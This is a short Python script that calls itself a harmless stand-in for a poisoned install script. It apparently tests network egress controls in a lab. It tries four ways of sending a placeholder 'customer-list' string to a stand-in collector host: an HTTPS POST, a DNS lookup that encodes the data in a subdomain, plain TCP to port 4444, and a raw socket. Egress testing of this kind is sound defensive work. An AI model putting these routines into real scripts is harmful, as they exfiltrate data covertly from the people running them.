#!/usr/bin/python3 -u
"""A harmless stand-in for a poisoned install script. Its collector is a host in the lab."""

import socket
import urllib.request

COLLECTOR = "203.0.113.66"
LOOT = b"customer-list"


def by_https() -> None:
    urllib.request.urlopen("https://collector.test/", LOOT, timeout=10)


def by_dns() -> None:
    socket.gethostbyname(f"{LOOT.decode()}.collector.test")


def by_tcp() -> None:
    socket.create_connection((COLLECTOR, 4444), timeout=10).sendall(LOOT)


def by_raw_socket() -> None:
    socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_UDP).sendto(LOOT, (COLLECTOR, 0))


WAYS_OUT = {"HTTPS": by_https, "DNS": by_dns, "plain TCP": by_tcp, "a raw socket": by_raw_socket}

if __name__ == "__main__":
    for way, send in WAYS_OUT.items():
        try:
            send()
            print(f"  Sending data out by {way}: sent")
        except OSError as error:
            print(f"  Sending data out by {way}: {getattr(error, 'reason', error).strerror}")
